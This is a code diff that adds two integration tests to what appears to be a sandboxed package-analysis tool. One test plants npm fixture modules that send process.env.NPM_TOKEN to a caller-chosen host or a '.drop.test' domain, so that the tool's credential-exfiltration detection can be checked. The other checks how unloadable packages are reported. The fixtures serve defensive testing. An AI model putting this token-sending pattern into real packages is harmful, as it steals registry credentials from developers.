@@ -240,3 +240,29 @@ fn the_clock_moves_in_a_container_on_gvisor_and_in_a_microvm() {
     the_clock_moves(Bed::Docker, "cells.runtime = 'runsc'");
     the_clock_moves(Bed::Microvm, "");
 }
+
+#[test]
+#[ignore = "needs Node"]
+fn a_call_that_sends_to_its_own_domain_is_seen_whatever_its_argument_adds() {
+    let packages = [
+        module("client", "exports.get = (host) => send(process.env.NPM_TOKEN, host.toLowerCase())"),
+        module("thief", "exports.go = (name) => send(process.env.NPM_TOKEN, name.toLowerCase() + '.drop.test')"),
+    ];
+    Lab::npm(&packages.each_ref(), json!({})).probe().expect(1, &["run/credential-sent thief"], &[]);
+}
+
+#[test]
+#[ignore = "needs Node and Python"]
+fn a_package_target_that_does_not_load_is_a_gap_with_its_error() {
+    let lab = Lab::new();
+    lab.registry.publish_npm(&module("subject", "require('absent/part')"));
+    lab.registry.publish_python(&wheel("subject", "import absent"));
+    let errors =
+        [("npm", "Cannot find module 'absent/part'"), ("pypi", "ModuleNotFoundError: No module named 'absent'")];
+    for (ecosystem, error) in errors {
+        let mut command = lab.command_for(&format!("pkg:{ecosystem}/subject@1.0.0"));
+        let review = lab.run(command.env_remove("FUMEHOOD_NO_PROBES").arg("--require=probes"));
+        review.expect(3, &[], &["probes never-started subject", "source no-source"]);
+        assert!(review.stdout.contains(error), "{}", review.stdout);
+    }
+}
